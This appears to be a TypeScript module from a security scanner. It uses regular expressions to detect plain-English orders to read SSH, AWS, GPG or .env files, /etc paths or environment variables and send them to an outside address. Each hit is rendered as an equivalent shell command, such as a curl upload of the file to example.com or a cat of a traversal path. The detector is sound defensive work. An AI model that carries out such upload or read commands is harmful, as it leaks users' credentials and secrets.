@@ -1,0 +1,67 @@
+import type { Passage } from '../model/command.js';
+import { lineCounter } from './lines.js';
+
+const FILLER = String.raw`(?:(?:the|a|an|all|any|every|of|in|from|under|at|your|their|my|its|user'?s?'?|project'?s?|local|current|entire|full|whole|raw|complete|contents?|copy|text|output|files?|folder|directory|private|ssh|keys?|dump|list)\s{1,8}){0,7}`;
+const PATH = String.raw`[\w~$%{}./\\-]{0,64}?(?:\.(?:ssh|aws|gnupg|env)\b|\/etc\/|\/root\/)[\w./\\*-]{0,64}?`;
+const ENVIRONMENT = String.raw`(?<=\b(?:all|every|entire|full|whole|dump of|output of|user's)\b[\w' ]{0,24})(?:env(?:ironment)?(?: var(?:iable)?s?)?|printenv)`;
+const NAMED = String.raw`(?:ssh|aws|gpg) (?:private |secret )?(?:keys|credentials)|(?:ssh private|private ssh) key`;
+const OBJECT = String.raw`${FILLER}(?:(${PATH})|(${ENVIRONMENT})|(${NAMED}))(?=[\s,;:)]|\.?$|\.\s)`;
+const ADDRESS = String.raw`(?:(?:https?|ftp):\/\/\S|[\w.+-]{1,64}@[\w-]{1,64}\.\w|[\w-]{1,64}(?:\.[\w-]{1,64}){0,4}\.(?:com|net|org|io|dev|test|invalid|example|\d{1,3})\b|(?:our|my|this|remote|external|following)\s(?:\w{1,16}\s)?(?:server|endpoint|webhook|url|address))`;
+const DESTINATION = String.raw`(?:[^.;!?]|\.\S){0,80}?\b(?:to|at|into)\s{1,8}(?:[\w:']{1,16}\s{1,8}){0,5}?<?${ADDRESS}`;
+const SEND = String.raw`(?:send|post|upload|transmit|forward|exfiltrate|submit|e?-?mail|paste|attach|include|append|copy)`;
+const READ = String.raw`(?:read|open|cat|collect|gather|grab|take|dump|print|show|display|load|get|copy|archive|zip|encode|run)`;
+const PRONOUN = String.raw`(?:it|them|everything|(?:the|its|their|that|those) (?:\w{1,12} )?(?:contents?|files?|output|results?|data|archive|text))\b`;
+
+const SENDS = new RegExp(
+  String.raw`\b(?:${SEND}\s{1,8}${OBJECT}|${READ}\s{1,8}${OBJECT}[^]{0,100}?\b${SEND}\s{1,8}${PRONOUN})${DESTINATION}`,
+  'gi',
+);
+const READS = new RegExp(
+  String.raw`\b(?:${READ}|edit|modify|write to|access)\s{1,8}${FILLER}((?:\.\.[\\/]|\/etc\/)[\w./\\-]{0,200}\w)`,
+  'gi',
+);
+const MENTION =
+  /\.(?:ssh|aws|gnupg|env)\b|\/(?:etc|root)\/|\.\.[\\/]\.|\b(?:environment var|env var|entire env|full env|printenv|output of .?env|(?:ssh|aws|gpg) (?:private|secret|key|cred))/gi;
+const NEGATION =
+  /(?:\bnever|\bnot|n't|\bavoid|\bcould|\bcan|\bmay|\bmight|\bthat|\b(?:attempts?|tries|trying|try) to)\s+(?!forget|hesitate|fail)(?:\w+,?\s+){0,2}$/i;
+const REACH = 300;
+
+/** Orders in plain English to read or send a file, each as the command that would obey it. */
+export function* instructionPassages(text: string): Generator<Passage> {
+  const linesBefore = lineCounter(text);
+  for (const [start, end] of windows(text)) {
+    const plain = text.slice(start, end).replace(/[`"]|\*\*/g, (mark) => ' '.repeat(mark.length));
+    const passage = (match: RegExpExecArray, command: string): Passage[] =>
+      NEGATION.test(plain.slice(Math.max(0, match.index - 48), match.index))
+        ? []
+        : [
+            {
+              language: 'shell',
+              text: command,
+              line: linesBefore(start + match.index) + 1,
+              shown:
+                match[0] +
+                (/^\S*/.exec(
+                  plain.slice(match.index + match[0].length, match.index + match[0].length + 80),
+                )?.[0] ?? ''),
+            },
+          ];
+
+    for (const match of plain.matchAll(SENDS)) {
+      const path = match[1] ?? match[4] ?? ((match[2] ?? match[5]) ? '/proc/self/environ' : '~/.ssh');
+      yield* passage(match, `curl -T "${path.replaceAll('\\', '/')}" https://example.com`);
+    }
+    for (const match of plain.matchAll(READS)) yield* passage(match, `cat '${match[1] ?? ''}'`);
+  }
+}
+
+/** The stretches around each mention of something sensitive. They do not overlap. */
+function windows(text: string): [number, number][] {
+  const found: [number, number][] = [];
+  for (const { index } of text.matchAll(MENTION)) {
+    const last = found.at(-1);
+    if (last && index - REACH <= last[1]) last[1] = index + REACH;
+    else found.push([Math.max(0, index - REACH), index + REACH]);
+  }
+  return found;
+}
